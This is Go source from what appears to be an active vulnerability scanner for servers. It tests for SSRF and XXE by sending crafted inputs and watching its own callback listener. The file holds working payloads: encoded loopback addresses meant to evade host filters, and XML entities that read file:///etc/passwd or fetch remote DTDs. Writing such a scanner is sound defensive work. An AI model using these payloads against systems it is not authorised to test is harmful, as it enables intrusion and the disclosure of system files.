package inject

import (
	"context"
	"regexp"
	"strings"

	"github.com/mcpvigil/mcpvigil/active/internal/args"
)

const noListener = "the server cannot reach a listener of ours; set --callback or active.callback"

// visits sends an address of the listener's, in which # stands for a fresh path.
func (s *site) visits(ctx context.Context, form string) {
	if s.isProved(s.rule) {
		return
	}
	token := s.word()
	payload := strings.Replace(form, "#", token, 1)
	s.send(ctx, payload)
	s.await(func() bool { return s.Scan.Callbacks.Hit(token) }, payload, "the server fetched an internal address in it")
}

func (s *site) fetch(ctx context.Context) {
	switch listener := s.Scan.Callbacks; {
	case listener == nil:
		s.Scan.NotReached(*s.rule, s.About, noListener)
	case !listener.Private && s.field.Role.IsAddress():
		s.Scan.NotReached(*s.rule, s.About, "the callback address is public, and fetching such is its job")
	case s.field.Role == args.Host:
		s.visits(ctx, listener.Address()+"/#?")
	default:
		s.visits(ctx, listener.URL("#"))
	}
}

// filteredFetch spells the listener's address in the ways that a list of names misses.
func (s *site) filteredFetch(ctx context.Context) {
	listener := s.Scan.Callbacks
	if listener == nil || !listener.Private {
		return
	}
	// After a fixed origin, this turns the origin into a user name.
	s.visits(ctx, "@"+listener.Address()+"/#?")
	if !s.field.Role.IsAddress() || listener.Host != "127.0.0.1" {
		return
	}
	for _, host := range []string{"localhost", "127.1", "2130706433", "0x7f000001", "[::ffff:127.0.0.1]"} {
		if address := host + ":" + listener.Port + "/#"; s.field.Role == args.Host {
			s.visits(ctx, address+"?")
		} else {
			s.visits(ctx, "http://"+address)
		}
	}
}

var (
	prolog    = regexp.MustCompile(`^\s*<\?xml[^>]*>`)
	firstText = regexp.MustCompile(`>[^<]*[^<\s][^<]*</`)
)

// document returns XML whose text is the entity e: the recorded document, if the base is one.
func (s *site) document(declarations string) string {
	body := "<r>&e;<name>&e;</name></r>"
	if own := prolog.ReplaceAllString(s.base, ""); strings.HasPrefix(strings.TrimSpace(own), "<") && firstText.MatchString(own) {
		body = firstText.ReplaceAllLiteralString(own, ">&e;</")
	}
	return `<?xml version="1.0"?><!DOCTYPE r [` + declarations + `]>` + body
}

func (s *site) entity(ctx context.Context) {
	if !s.MayWrite && s.reads(ctx, "an XML parser read a file for it", s.document(`<!ENTITY e SYSTEM "file:///etc/passwd">`)) {
		return
	}
	listener := s.Scan.Callbacks
	if listener == nil {
		s.Scan.NotReached(*s.rule, s.About, noListener)
		return
	}
	for _, form := range []string{`<!ENTITY e SYSTEM "@">`, `<!ENTITY e "x"><!ENTITY % p SYSTEM "@">%p;`} {
		// A tool that visits the links in a text also visits those in the comments.
		token, bait := s.word(), s.word()
		comment := "<!-- " + listener.URL(bait) + " -->"
		payload := s.document(comment + strings.Replace(form, "@", listener.URL(token), 1) + comment)
		s.send(ctx, payload)
		if s.await(func() bool { return listener.Hit(token) && !listener.Hit(bait) }, payload, "an XML parser fetched an entity in it"); s.isProved(s.rule) {
			return
		}
	}
}
